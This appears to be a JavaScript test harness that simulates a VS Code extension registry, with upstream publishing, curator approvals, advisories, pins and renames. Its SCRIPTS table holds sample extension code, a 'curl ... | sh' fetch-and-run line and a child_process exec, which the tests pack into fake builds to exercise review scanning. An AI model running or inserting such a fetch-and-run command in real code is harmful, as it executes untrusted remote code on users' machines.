// A registry, its upstream and its curator, as the steps of a history change them.
import { existsSync, renameSync, rmSync } from 'node:fs';
import { join } from 'node:path';
import { stringify } from 'yaml';
import { galleryExtensionsOf } from '../../src/emit/gallery/extensions.ts';
import { add, approve, list, outdated, remove, review } from '../../src/index.ts';
import { loadAndResolve } from '../../src/resolve/load-and-resolve.ts';
import { resolveGroup } from '../../src/resolve/groups.ts';
import { sha256, vsix } from '../support/archives.js';
import { curated, source } from '../support/curated.js';
import { listFiles, readYaml } from '../support/files.js';
import { archiveFile, running } from '../support/reviewed.js';
import { Model } from './model.js';

/** Followed on Open VSX, needed by some of its releases, and dropped into the registry folder. */
export const [TOOL, BASE, OWN] = ['acme.tool', 'acme.base', 'acme.own'];

const SCRIPTS = {
  process: 'require("child_process").exec("make");',
  network: 'fetch(address);',
  alarm: 'run("curl https://get.example.com/x | sh");',
};

export class World {
  model = new Model();
  /** What the list of advisories says now, whether or not a refresh has read it. */
  advisories = [];
  settings = { review: 'changes', advisories: { from: ['osv.json'] } };
  source = { openvsx: TOOL };
  folder = 'acme/tool';
  /** By path: the builds in the registry folder. */
  dropped = new Map();
  upstream = [];
  /** By build: when only the pilot was first seen to have it. */
  withPilotSince = new Map();

  constructor(openvsx) {
    for (const id of [TOOL, BASE]) openvsx.withdraw(id);
    this.openvsx = openvsx;
    this.registry = curated({}, { openvsx });
    this.options = { env: this.registry.env, clock: this.registry.clock };
    this.path = this.registry.path;
    this.save();
  }

  /** Writes the files that a curator edits. */
  save() {
    const block = this.model.blocks.map(({ id, range }) => (range === '*' ? id : `${id}@${range}`));
    const assemblies = { team: [this.folder] };
    this.registry.configure({ ...this.settings, block, assemblies });
    const records = this.advisories.map(({ id, range }, index) => ({
      id: `MAL-2026-${index}`,
      affected: [{ package: { ecosystem: 'VSCode', name: id }, versions: [range] }],
    }));
    this.registry.write({
      ...source(this.folder, this.source),
      'osv.json': JSON.stringify(records),
    });
  }

  #make({ id, version, platform, engine, powers, needsBase }) {
    const options = running(powers.map((it) => SCRIPTS[it]).join('\n'), {
      engine,
      platform: platform === 'universal' ? undefined : platform,
      extensionDependencies: needsBase && id !== BASE ? [BASE] : [],
    });
    const bytes = vsix(`${id}@${version}`, options);
    const hash = sha256(bytes);
    if (!this.model.builds.has(hash))
      this.model.builds.set(hash, { id, version, platform, engine, powers, hash });
    return { build: this.model.builds.get(hash), options, bytes };
  }

  /** Upstream never replaces a build: other bytes are an alarm, which has its own tests. */
  publish(wanted) {
    if (this.upstream.some((it) => isSameBuild(it, wanted))) return;
    const { build, options, bytes } = this.#make(wanted);
    this.upstream.push(build);
    this.openvsx.publish(`${build.id}@${build.version}`, { ...options, bytes });
  }

  /** Copies a file to `path`, unless another file is this version for this platform. */
  drop(wanted, path) {
    const others = [...this.dropped].filter(([it]) => it !== path);
    if (others.some(([, it]) => isSameBuild(it, wanted))) return;
    const { build, bytes } = this.#make(wanted);
    this.registry.write({ [path]: bytes });
    this.dropped.set(path, build);
  }

  async add(wanted) {
    const { build, bytes } = this.#make(wanted);
    const { entry } = await add(this.path, archiveFile(bytes), this.options);
    if (entry?.outcome === 'written') this.dropped.set(entry.file, build);
    // One that the registry has already is refreshed too.
    if (entry && entry.outcome !== 'blocked') this.#afterRefresh();
  }

  async refresh(options) {
    await this.registry.refresh(options);
    this.#afterRefresh();
  }

  #afterRefresh() {
    this.model.advisories = [...this.advisories];
    this.model.see([...this.dropped.values()]);
    this.model.see(this.locked());
  }

  /** Stops a refresh when its first plug-in is done. What that has locked must be safe to build. */
  async refreshCutShort() {
    const onProgress = () => {
      throw new Error('The run is cut short.');
    };

    await this.registry.refresh({ onProgress }).catch(() => undefined);

    this.#afterRefresh();
  }

  async approve(index) {
    const { waiting } = await review(this.path);
    const chosen = waiting[index % waiting.length];
    if (!chosen) return;
    const { approved } = await approve(this.path, [`${chosen.id}@${chosen.version}`], {
      by: 'The curator',
      ...this.options,
    });
    if (approved) this.model.see([...this.dropped.values()]);
    for (const build of this.model.builds.values()) build.isWaiting = false;
    this.#readApprovals();
  }

  deleteApproval(index) {
    const all = this.#approvals();
    const { file, item } = all[index % all.length] ?? {};
    if (!file) return;
    const approvals = all.filter((it) => it.file === file && it.item !== item).map((it) => it.item);
    this.registry.write({ [`reviews/${file}`]: stringify({ approvals }) });
    this.#readApprovals();
  }

  #approvals() {
    const folder = join(this.path, 'reviews');
    return (existsSync(folder) ? listFiles(folder) : []).flatMap((file) =>
      readYaml(folder, file).approvals.map((item) => ({ file, item })),
    );
  }

  #readApprovals() {
    const hashes = this.#approvals().flatMap(({ item }) => item.sha256);
    for (const build of this.model.builds.values()) build.isApproved = hashes.includes(build.hash);
  }

  /** Pins the locked release at this place from the oldest, or with none deletes the pin. */
  pin(index) {
    const version = this.registry.versions(this.folder)?.toReversed()[index];
    const path = `plugins/${this.folder}/latest.txt`;
    if (version) this.registry.write({ [path]: version });
    else rmSync(join(this.path, path), { force: true });
  }

  rename() {
    const folder = this.folder === 'acme/tool' ? 'acme/renamed' : 'acme/tool';
    this.pin(undefined);
    this.#moveSource(folder);
    this.folder = folder;
    this.save();
  }

  #moveSource(folder) {
    const [from, to] = [this.folder, folder].map((it) => `plugins/${it}/source.yaml`);
    this.registry.write({ [to]: '' });
    renameSync(join(this.path, from), join(this.path, to));
  }

  async removeAndAdd() {
    await remove(this.path, [this.folder], { force: true, ...this.options });
    this.model.see([...this.dropped.values()]);
    for (const path of this.dropped.keys())
      if (!existsSync(join(this.path, path))) this.dropped.delete(path);
    this.save();
  }

  /** Thousands of histories would otherwise fill the disk and the memory. */
  close() {
    for (const folder of [this.path, ...Object.values(this.registry.env)])
      rmSync(folder, { recursive: true });
    this.openvsx.requests.length = this.openvsx.storage.requests.length = 0;
  }

  locked() {
    return ['acme/tool', 'acme/renamed', 'acme/base']
      .flatMap((id) => this.registry.lock(id)?.releases ?? [])
      .flatMap(({ archives }) => archives.map((it) => this.model.builds.get(it.sha256)));
  }

  /** What editors get, and what the commands say of that. */
  async observe() {
    const { catalog, problems, registry, decisions } = await loadAndResolve(this.path);
    const [group] = catalog ? registry.groups : [];
    const pilot =
      group && galleryExtensionsOf(resolveGroup(registry, decisions, catalog, group).catalog);
    const { listed = [], heldBack = [] } = catalog ? galleryExtensionsOf(catalog) : {};
    const buildsIn = (extensions) =>
      extensions.flatMap(({ builds }) => builds.map((it) => this.model.builds.get(it.sha256)));
    return {
      errors: problems.filter((it) => it.severity === 'error').map((it) => it.message),
      offered: buildsIn(listed),
      served: buildsIn([...listed, ...heldBack]),
      pilot: pilot && {
        offered: buildsIn(pilot.listed),
        served: buildsIn([...pilot.listed, ...pilot.heldBack]),
      },
      rows: (await list(this.path)).plugins,
      behind: (await outdated(this.path, this.options)).plugins,
    };
  }
}

function isSameBuild(a, b) {
  return a.id === b.id && a.version === b.version && a.platform === b.platform;
}
